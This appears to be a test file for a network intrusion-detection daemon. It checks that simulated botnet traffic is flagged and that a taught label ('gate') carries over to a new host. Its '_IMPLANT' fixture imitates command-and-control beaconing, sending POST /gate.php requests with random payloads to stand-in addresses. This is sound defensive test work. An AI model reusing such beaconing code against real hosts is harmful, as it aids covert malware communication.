"""The memory in a running daemon."""

import sys

from tests.waiting import wait_until

_SERVER = r"""
import socket, sys, threading
def serve(listener):
    while True:
        with listener.accept()[0] as connection:
            connection.recv(4096)
            connection.sendall(b"HTTP/1.1 200 OK\r\nContent-Length: 2\r\n\r\nok")
for address, port in ("198.51.100.9", 80), ("203.0.113.50", 8081):
    threading.Thread(target=serve, args=(socket.create_server((address, port)),)).start()
"""
_IMPLANT = r"""
import os, socket, sys, time
source, server, port, count = sys.argv[1:3] + [int(each) for each in sys.argv[3:]]
head = f"POST /gate.php HTTP/1.0\r\nHost: {server}\r\nUser-Agent: Mozilla/4.0\r\nContent-Length: 32\r\n\r\n"
for _ in range(count):
    with socket.create_connection((server, port), source_address=(source, 0)) as connection:
        connection.sendall(head.encode() + os.urandom(32))
        connection.recv(4096)
    time.sleep(0.05)
"""


def test_taught_infection_is_named_on_another_host_without_restart(lab, sensord):
    client, server = lab.add_host_pair()
    server.run_shell("ip address add 198.51.100.9 dev eth0; ip address add 203.0.113.50 dev eth0")
    client.run_shell("ip address add 10.7.0.3/16 dev eth0; ip route add default via 10.7.0.1")
    server.start(sys.executable, "-c", _SERVER)
    daemon = client.start_daemon("-i", "eth0")
    client.run_python(_IMPLANT, "10.7.0.2", "198.51.100.9", 80, 4)
    wait_until(daemon.read_incidents)
    (incident,) = daemon.read_incidents()
    assert incident["family"] == "botnet_c2"
    options = "--daemon", "--sockets", daemon.sockets, "--group", incident["group"], "--label", "gate"
    assert "1 channel prototype of gate" in sensord("teach", *options).stdout
    client.run_python(_IMPLANT, "10.7.0.3", "203.0.113.50", 8081, 1)
    wait_until(lambda: len(daemon.read_incidents()) == 2)
    assert daemon.read_incidents()[1]["family"] == "gate"
    assert "warming up" in sensord("status", "--sockets", daemon.sockets).stdout
